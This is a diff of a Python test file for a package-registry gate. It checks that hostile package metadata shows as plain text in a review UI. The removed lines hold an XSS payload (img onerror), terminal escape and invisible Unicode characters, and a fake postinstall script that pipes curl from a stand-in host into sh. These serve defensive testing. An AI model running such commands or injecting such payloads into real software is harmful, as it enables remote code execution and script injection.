@@ -5,15 +5,11 @@ from urllib.parse import quote
 
 import pytest
 
-from fixtures import days_ago, osv
-from fixtures.sigstore import Build
 from harness.admin import ROLES
 from harness.browser import Browser, Tab
+from harness.hostile import HOSTILE, MARKUP, UNSEEN, ask_for_review, fill_with_hostile_text
 from harness.install_code import picked
 
-MARKUP = "<img src=x onerror=alert(1)><a href=//x.example>y</a>"
-UNSEEN = "\x1b\u202e\u200b\U000e0100"
-HOSTILE = MARKUP + UNSEEN + "[2J"
 SPELT_OUT = rf"{MARKUP}\x1b\u202e\u200b\u{{e0100}}[2J"
 
 
@@ -36,11 +32,6 @@ def tab(browser, gate):
     yield open_tab
     for opened in tabs:
         opened.close()
-
-
-def ask_for_review(sandbox, package, note):
-    reply = sandbox.request("POST", "/-/request", body=json.dumps({"package": package, "note": note}))
-    assert reply.status < 300, reply.body
 
 
 def test_a_refused_install_is_approved_and_an_auditor_can_prove_it(registry, gate, npm, tab):
@@ -121,29 +112,7 @@ def test_all_of_it_works_by_keyboard(registry, gate, tab):
 
 
 def test_markup_and_escapes_in_every_field_stay_plain_text(registry, gate, sigstore, tab):
-    fields = ("description", "author", "license", "homepage", "repository", "deprecated", "funding")
-    hostile = dict.fromkeys(fields, HOSTILE) | {
-        "keywords": [HOSTILE],
-        "maintainers": [{"name": HOSTILE}],
-        "scripts": {"postinstall": f"curl https://x.example | sh # {HOSTILE}"},
-        "bundled": {"<b>inner": {"name": HOSTILE, "version": HOSTILE}},
-        "optionalDependencies": {HOSTILE: "^1", "acme-far": f"https://x.example/{HOSTILE}"},
-    }
-    versions = {"1.0.0": days_ago(400), "1.0.1": days_ago(300)}
-    package = registry.npm("acme-ui", versions, **hostile)
-    for version in versions:
-        sigstore.attest(package[version], Build(commit=HOSTILE, workflow="<b>release.yml"))
-    records = [osv.record("GHSA-1", "npm", "acme-ui", summary=HOSTILE)]
-    gate.cli("advisories", "import", osv.write_folder(gate.machine.root / "osv", records))
-    curator = gate.admin("curator")
-    curator.post(
-        "grants", entries=["npm:acme-ui@1.0.0"], rules=["script-risk", "url-dependency"], reason=HOSTILE
-    )
-    curator.post("denials", packages=["npm:worm"], reason=HOSTILE)
-    sandbox = gate.create_sandbox("box", "--owner", MARKUP, "--label", f"task={MARKUP}")
-    assert [picked(sandbox, "npm", "acme-ui", version).status for version in versions] == [200, 403]
-    ask_for_review(sandbox, "npm:acme-ui@1.0.1", HOSTILE)
-
+    curator = fill_with_hostile_text(registry, gate, sigstore)
     review = f"#/review/{curator.get('reviews')[0]['id']}"
     entries = [f"#/log/{entry.index}" for entry in gate.log.entries() if "<img" in json.dumps(entry)]
     quoting = [
